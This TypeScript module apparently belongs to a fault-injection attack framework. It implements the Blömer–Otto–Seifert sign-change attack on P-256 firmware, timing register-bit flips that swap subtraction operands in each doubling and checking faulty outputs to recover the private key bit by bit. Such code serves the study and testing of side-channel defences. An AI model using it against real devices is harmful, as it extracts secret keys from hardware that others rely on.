// Blömer, Otto and Seifert's sign change. Negating Y turns the running point [m]P into [-m]P, which is on
// the curve, and leaves the scalar as it was. So neither check can see it. With i doublings still to come,
// the output falls short by [2m·2^i]P, and m is the top of the key.
import { itemAt, upTo } from '../../../../../common/arrays.ts';
import type { Arrival } from '../../../../core/second-device.ts';
import type { ScalarStep } from '../../../../core/steps.ts';
import type { AttackContext } from '../../../../techniques/context.ts';
import { add, doublings, negate, type Point } from '../../../curves/affine.ts';
import { variantOf } from '../../../curves/curve.ts';
import {
  attackByFaults,
  BIT_AXIS,
  type FaultSession,
  type FaultSteps,
  gave,
} from '../../../curves/fault-session.ts';
import { P256, P256_FIRMWARE } from '../../curve.ts';
import { FIRST_BITS } from '../../reach.ts';
import type { attack } from './attack.ts';

const KEY_BITS = 256;
/** One key in 65,536 has more. */
const MOST_LEADING_ZEROS = 16;
/** Both guesses at a bit are tried so many times, since a glitcher may miss. */
const ROUNDS = 4;
/** No doubling follows bit 0, so a fault cannot test it. */
const LOWEST_TESTED = 1;

const MOST_SUBTRACTIONS_PER_BIT = 20;
const SUBTRACTION = 'field_subtract';
const AFTER_OPERATION = 'alarm_check_due';

/** The flips that exchange r1 and r2 at this call, so that it computes b - a. */
function exchangeOperands({ registers, cycle }: Arrival): string[] {
  const difference = itemAt(registers, 1) ^ itemAt(registers, 2);
  const differing = upTo(32).filter((bit) => (difference >> bit) & 1);
  return differing.flatMap((bit) => ['r1', 'r2'].map((register) => `flip:${register}:${bit}@c:${cycle}`));
}

/** Finds a doubling's last subtraction, which gives Y. Its time depends on the key's bits before it. */
class Aimer {
  private last?: { top: bigint; arrivals: Record<string, Arrival[]> };

  constructor(
    private readonly session: FaultSession,
    private readonly bitCount: number,
  ) {}

  /** The faults for the doubling after bit `position`, in a key that begins as `top`, whose other bits are 0. */
  async faults(top: bigint, position: number): Promise<string[]> {
    if (this.last?.top !== top) {
      const most = MOST_SUBTRACTIONS_PER_BIT * this.bitCount;
      const { arrivals } = await this.session.debug(top, [SUBTRACTION, AFTER_OPERATION], most);
      this.last = { top, arrivals };
    }
    const { [SUBTRACTION]: subtractions = [], [AFTER_OPERATION]: ends = [] } = this.last.arrivals;
    const later = (top >> BigInt(position)).toString(2).slice(1);
    // The uniform loop passes there after each addition too.
    const additions = variantOf(this.session.target) === 'uniform' ? later.replaceAll('0', '').length : 0;
    const end = itemAt(ends, later.length + additions).cycle;
    return exchangeOperands(subtractions.findLast(({ cycle }) => cycle < end) as Arrival);
  }
}

async function* readBits(session: FaultSession, reach?: number | 'all'): FaultSteps {
  const { bits } = session;
  const points = session.addPlot({
    title: 'The guesses that each faulty output bore out',
    xName: BIT_AXIS,
    yName: 'Guess (bit)',
    classNames: ['the output matches', 'no match'],
  });
  await session.cleanCall();
  const lowest = reach === 'all' ? LOWEST_TESTED : KEY_BITS - FIRST_BITS;
  const aimer = new Aimer(session, KEY_BITS - lowest);
  const powers = doublings(P256, P256_FIRMWARE.base, KEY_BITS + 1);

  /** The bits so far, in their places, and the output that a sign change just after them must give. */
  let known = { top: 0n, faulty: P256_FIRMWARE.decode(session.target.publicKey as Uint8Array)[0] as Point };

  /** A wrong guess aims at the wrong time, or predicts the wrong point. */
  async function test(position: number, bit: number): Promise<boolean> {
    const top = known.top + (BigInt(bit) << BigInt(position));
    const faulty = add(P256, known.faulty, bit ? negate(P256, itemAt(powers, position + 1)) : null);
    // No key is as large as the group's order.
    if (top >= P256_FIRMWARE.format.order) return false;
    const faults = await aimer.faults(top, position);
    const answer = itemAt(await session.inject([faults]), 0);
    const matches = faulty !== null && gave(answer, P256_FIRMWARE.encode(faulty));
    points.push([position, bit, matches ? 0 : 1]);
    if (matches) {
      known = { top, faulty };
      bits[position] = bit;
    }
    return matches;
  }

  async function read(position: number): Promise<boolean> {
    for (let round = 0; round < ROUNDS; round++) {
      for (const bit of [0, 1]) {
        const matches = await test(position, bit);
        if (matches) return true;
      }
    }
    return false;
  }

  let position = KEY_BITS - 1;
  for (;;) {
    const isLeadingOne = await test(position, 1);
    if (isLeadingOne) break;
    position--;
    if (position >= KEY_BITS - 1 - MOST_LEADING_ZEROS) continue;
    return session.fail(
      `No sign change in the first doubling gave the predicted output, for any key of ${position + 2} bits or more. The scalar or the point is blinded, or the faults miss their cycle.`,
    );
  }
  bits.fill(0, position + 1);

  for (; position > lowest; position--) {
    session.progress = (KEY_BITS - position) / (KEY_BITS - lowest);
    if (position % (reach === 'all' ? 8 : 2) === 0)
      yield `The key begins ${(known.top >> BigInt(position)).toString(2).slice(0, FIRST_BITS)}: a sign change after bit ${position} moved the output just as predicted.`;
    const isRead = await read(position - 1);
    if (isRead) continue;
    return {
      explanation: `Neither guess at bit ${position - 1} gave the predicted output. The fault must hit one exact cycle, and checks at random times move that.`,
    };
  }
  if (reach === 'all') return session.conclude('Every sign change gave the predicted output.');
  return {
    success: true,
    explanation: `The key begins ${(known.top >> BigInt(lowest)).toString(16).padStart(FIRST_BITS / 4, '0')}. Each of these ${FIRST_BITS} bits predicted a faulty output exactly, and the attack stops there, so the whole key is not confirmed.`,
  };
}

export function run({ target, options }: AttackContext<typeof attack>): AsyncGenerator<ScalarStep, void> {
  const guessed =
    'The next bit. A fault in the doubling after it exchanges the operands of the subtraction that gives Y.';
  const predicted = 'The output is the right one less [2t]P, where t is the key with all later bits cleared.';
  return attackByFaults(target, { guessed, predicted }, (session) => readBits(session, options.reach));
}
